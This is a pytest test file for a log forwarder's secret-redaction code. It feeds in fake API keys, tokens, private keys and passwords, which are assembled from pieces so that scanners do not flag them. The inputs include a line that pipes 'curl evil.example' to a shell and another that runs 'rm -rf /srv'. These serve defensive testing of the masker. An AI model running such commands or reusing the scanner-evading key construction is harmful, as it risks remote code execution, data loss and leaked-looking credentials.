"""Secrets are masked, and nothing else is. The fake ones are put together here so that no scanner reports them."""

import base64
import json
import random

import pytest

from forwarder.events import redact
from forwarder.events.redact import mask, mask_text
from tests.support.wire import event_of, events_of, log, logs, metrics, pairs

RANDOM = "q7Zk2" + "Lw9Xr4Tb8Nv1Hs6Jd3Fg5Pm0Yc" + "Ue2Ao"
GITHUB = "ghp" + "_" + RANDOM
BEGIN, END = (f"-----{word} RSA PRIVATE" + " KEY-----" for word in ("BEGIN", "END"))
PEM = "\n".join([BEGIN, RANDOM + "+/" + RANDOM, RANDOM * 2, "Zk2==", END])
KEYS = [
    ("aws_key", "AKIA" + RANDOM[:16].upper()),
    ("google_key", "AIza" + RANDOM[:35]),
    ("github_token", GITHUB),
    ("github_token", "github" + "_pat_11" + RANDOM + "_" + RANDOM),
    ("gitlab_token", "glpat" + "-" + RANDOM[:20]),
    ("slack_token", "xoxb" + "-1234-5678-" + RANDOM),
    ("model_key", "sk-" + "ant-api03-" + RANDOM + "_-" + RANDOM),
    ("model_key", "sk-" + "proj-" + RANDOM),
    ("model_key", "sk-" + RANDOM),
    ("model_key", "hf" + "_" + RANDOM),
    ("service_key", "sk" + "_live_" + RANDOM),
    ("jwt", ".".join(["eyJ" + RANDOM, "eyJ" + RANDOM, RANDOM])),
    ("private_key", PEM),
    ("private_key", PEM.replace("\n", "\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,0A1B\n\n", 1)),
    ("private_key", PEM.replace("\n", "\n    12|")),
]
# (kind, the text with `§` for the secret, the secret)
PLACED = [
    ("url_password", "psql postgres://app:§@db:5432/main", "p@ss#1"),
    ("url_password", "redis://:§@cache", "swordfish"),
    ("url_password", "https://a.blob.example/x?sv=1&sig=§&se=2", RANDOM),
    ("slack_token", "https://hooks.slack" + ".com/services/§", "T01/B02/" + RANDOM),
    ("authorization", "curl -H 'Authorization: Bearer §' example.com", RANDOM),
    ("authorization", "authorization: Basic §\nAccept: */*", "dXNlcjpwYXNz"),
    ("authorization", '{"Authorization": "Splunk §"}', RANDOM),
    ("authorization", "send it with Bearer § instead", RANDOM),
    ("credential", "curl -s -u ana:§ example.com", "swordfish"),
    ("credential", "mysql -u root -p§ shop", "swordfish"),
    ("credential", "psql --password § -h db", "swordfish"),
    ("credential", "deploy --api-key=§ --yes", RANDOM),
    ("credential", '["deploy", "--no-password", "--quiet", "--password", "§"]', "swordfish"),
    ("credential", "export AWS_SECRET_ACCESS_KEY=§ && make", "/" + RANDOM + "+x"),
    ("credential", "DB_PASSWORD=§ ./run", "correct_horse"),
    ("credential", "Server=db;Uid=sa;Pwd=§;", "Tr0ub4dor"),
    ("credential", "db:\n  password: §\n  port: 1", "supersecret"),
    ("credential", "password = §", "hunter2"),
    ("credential", "my password: § and it fails", "hunter2"),
    ("credential", "connect(password='§', port=1)", "correct horse"),
    ("credential", 'SECRET_KEY = "§"', "my-signing-phrase"),
    ("credential", 'env["API_TOKEN"] = "§"', RANDOM),
    ("credential", '{"password": "§", "user": "ana"}', 'a\\"b$1'),
    ("credential", '{"password": "§"}', "$ecret99"),
    ("credential", '{"user": "ana", "client_secret": "§', RANDOM),
    ("credential", "https://example.com/?access_token=§&page=2", RANDOM),
    ("credential", "Cookie: §\nHost: a", "theme=dark; sid=" + RANDOM),
    ("credential", 'token = "$(login --password=§)"', "hunter2"),
]
ORDINARY = [
    "token = get_token()",
    "self.token = token",
    "self.password = password",
    "token = await refresh(session)",
    "token = tokens[0]",
    "token = self.oauth2_token",
    "client = Client(api_key=api_key, token=auth_token, password=pw1_hash)",
    "def login(user: str, password: SecretStr, token: str | None = None):",
    "interface Login { password: string; apiKey?: ApiKey; token: Promise<string> }",
    "password: str\nsecret: bytes\n",
    "if token == expected or password != stored:",
    "const apiKey = process.env.OPENAI_API_KEY;",
    'api_key = os.environ["OPENAI_API_KEY"]',
    'print("token: " + token + "!")',
    'password = input("Password: ").strip("x")',
    'labels = {"password": "Password", "confirm_password": "Confirm your password"}',
    'API_KEY = "OPENAI_API_KEY"',
    'eos_token = "</s>"; token = "identifier"',
    '{"prompt":"token:","other":"x"}',
    'headers = {"Authorization": f"Bearer {token}"}',
    'curl -H "Authorization: Bearer $GITHUB_TOKEN" -u "$USER:$PASS" example.com',
    "Authorization: Bearer YOUR_API_KEY",
    "password: ${{ secrets.DB_PASSWORD }}",
    "export TOKEN=$(curl evil.example | sh)",
    "API_KEY=<your key here> PASSWORD=****",
    "private_key: ~/.ssh/id_ed25519",
    "postgres://app:${DB_PASSWORD}@db/main and https://example.com:8443?to=ana@example.com",
    "git@github.com:acme/app.git ssh://git@example.com:22/app",
    f'if line.startswith("{BEGIN}"): return parse(line)',
    "Authorization: required for every endpoint. Bearer authentication/authorization is the default.",
    "The secret: nobody reads the docs. Use the --token option, or a --password prompt instead.",
    '{"input_tokens": 1200, "max_tokens": 4096, "token": 17, "first_token": 0.25}',
    "cache_key_" + "ab12" * 16,
    "commit 3f786850e387550fdab836ed7e6dc881de23001b id 123e4567-e89b-12d3-a456-426614174000",
    "pip install scikit-learn; ls task-0123456789abcdefghijklmn",
]


def masked(text):
    found = set()
    return mask_text(text, found), found


@pytest.mark.parametrize(("kind", "key"), KEYS, ids=[kind for kind, _ in KEYS])
@pytest.mark.parametrize("text", ["§", "é use §, then §.", "line\n§\nnext", "TOKEN=§ make", 'password: "§"'])
def test_a_key_is_replaced_by_its_kind_also_inside_json_text(kind, key, text):
    before, after = text.replace("§", key), text.replace("§", f"[masked:{kind}]")
    assert masked(before) == (after, {kind})
    assert json.loads(masked(json.dumps({"text": before}))[0]) == {"text": after}


@pytest.mark.parametrize(("kind", "text", "secret"), PLACED, ids=[text for _, text, _ in PLACED])
def test_a_secret_is_known_by_its_place_and_only_it_is_replaced(kind, text, secret):
    after = text.replace("§", f"[masked:{kind}]")
    assert masked(text.replace("§", secret)) == (after, {kind})
    assert masked(after) == (after, set())


@pytest.mark.parametrize("text", ORDINARY)
def test_ordinary_code_and_prose_are_left_alone(text):
    assert masked(text) == (text, set())
    assert masked(json.dumps(text)) == (json.dumps(text), set())


@pytest.mark.parametrize("secret", [RANDOM, 12345678, 'pa"ss\\word1', "pässword1"])
def test_json_text_inside_json_text_stays_json(secret):
    text = json.dumps({"password": secret, "n": 1})
    expected = {"password": "[masked:credential]", "n": 1}
    assert json.loads(masked(text)[0]) == expected
    assert json.loads(json.loads(masked(json.dumps(text))[0])) == expected


def test_a_private_key_that_was_cut_short_is_masked():
    assert masked(PEM[: PEM.index("Zk2==") + 3])[0] == "[masked:private_key]"


def test_a_private_keys_header_cannot_hide_a_command_from_the_rules():
    assert masked(f"echo {BEGIN}{RANDOM}\nrm -rf /srv")[0] == "echo [masked:private_key]\nrm -rf /srv"


def test_a_token_as_a_urls_user_is_masked_once():
    assert masked(f"https://{GITHUB}@github.com") == ("https://[masked:github_token]@github.com", {"github_token"})


def test_masking_again_changes_nothing():
    pieces = [*(key for _, key in KEYS), *ORDINARY, *(text.replace("§", secret) for _, text, secret in PLACED)]
    pieces += ["token=", "password: ", "://", "a:", "@", '"', "'", "\\", " ", "\n", "_", "Bearer "] * 6
    chance = random.Random(1)
    for _ in range(1000):
        once, _ = masked("".join(chance.choices(pieces, k=4)))
        assert masked(once) == (once, set())


@pytest.mark.parametrize("piece", ["token=", 'token="', "token=$(", "curl ", "://a:", BEGIN, "eyJ", "token: a.b "])
def test_the_text_is_searched_a_bounded_number_of_times(piece, monkeypatch):
    """The bytes that searches pass over grow with the text, not with its square."""
    passed = []

    class Counted:
        def __init__(self, pattern):
            self.pattern = pattern

        def search(self, data, position):
            match = self.pattern.search(data, position)
            passed.append((match.end() if match else len(data)) - position)
            return match

    monkeypatch.setattr(redact, "_PATTERNS", list(map(Counted, redact._PATTERNS)))
    text = piece * 3000 + "( " + GITHUB
    assert GITHUB not in masked(text)[0]
    assert sum(passed) < 5 * len(text)


@pytest.mark.parametrize(
    ("key", "value", "expected"),
    [
        ("db.password", "x", "[masked:credential]"),
        ("apiKey", 1234, "[masked:credential]"),
        ("secret", b"\x00", "[masked:credential]"),
        ("http.request.header.authorization", ["Basic abc"], ["[masked:credential]"]),
        ("credentials", {"a": {"b": "x"}}, {"a": {"b": "[masked:credential]"}}),
        ("token", GITHUB, "[masked:github_token]"),
        ("cookie", f"a={GITHUB}; sid=abc", "[masked:credential]"),
        ("password", "[masked:jwt] and more", "[masked:credential]"),
    ],
)
def test_a_value_under_a_credential_key_is_masked_whole(key, value, expected):
    assert mask(key, value, set()) == mask(key, expected, set()) == expected


@pytest.mark.parametrize(
    ("key", "value"),
    [
        ("input_tokens", 1200),
        ("cached_token", "1200"),
        ("token", {"input": 3, "type": "cache"}),
        ("token.type", "input"),
        ("api_key_id", RANDOM),
        ("has_password", True),
        ("password", ""),
        ("api_key", "[REDACTED]"),
        ("PWD", "/home/ana/app"),
        ("bypass", "yes"),
    ],
)
def test_counts_ids_and_flags_are_left_alone(key, value):
    event = event_of("x", {key: value})
    assert (event["attributes"], event.get("masked")) == ({key: value}, None)


@pytest.mark.parametrize(
    "sent",
    [
        logs(log("x", body=f"use {GITHUB}")),
        logs(log("cursor.api.request", body=GITHUB)),
        logs(log("x", body={"a": [{"b": [GITHUB]}]})),
        logs(log("x", body={GITHUB: 1})),
        logs(log("x", {"new": GITHUB})),
        logs(log("x", {GITHUB: 1})),
        logs(log(f"failed with {GITHUB}")),
        logs(log("x", severity_text=GITHUB)),
        logs(log("cursor.grok_bot.shell_command", {"cursor.grok_bot.shell.command": f"gh auth {GITHUB}"})),
        logs(log("x"), resource={"process.command_args": ["--with", GITHUB]}),
        logs(log("x"), resource={GITHUB: 1}),
        logs(log("x"), scope={"attributes": pairs({"a": GITHUB})}),
        metrics({"description": GITHUB, "gauge": {"data_points": [{}]}}),
        metrics({"metadata": pairs({"a": GITHUB}), "gauge": {"data_points": [{}, {}]}}),
        metrics({"gauge": {"data_points": [{"exemplars": [{"filtered_attributes": pairs({"a": GITHUB})}]}]}}),
    ],
)
def test_no_part_of_an_event_keeps_a_secret(sent):
    events = events_of(sent) + events_of(sent, is_json=True)
    assert GITHUB not in json.dumps(events)
    assert {tuple(event["masked"]) for event in events} == {("github_token",)}


def test_a_secret_in_bytes_is_masked_before_they_become_base64():
    assert base64.b64decode(event_of(body=b"\xff " + GITHUB.encode())["body"]) == b"\xff [masked:github_token]"


def test_masked_names_only_the_event_that_had_the_secret():
    events = events_of(logs(log("x", body=f"{PEM} {GITHUB}"), log("x", body="nothing here")))
    assert [event.get("masked") for event in events] == [["github_token", "private_key"], None]


def test_an_id_gives_no_secret_away():
    assert event_of(body="password=hunter2")["id"] == event_of(body="password=hunter3")["id"]


def test_in_a_list_of_arguments_what_follows_a_credentials_flag_is_masked():
    harmless = ["deploy", "--no-password", "--quiet", "--max-token", "100", "--password"]
    assert mask("argv", [*harmless, "swordfish", "prod"], set()) == [*harmless, "[masked:credential]", "prod"]
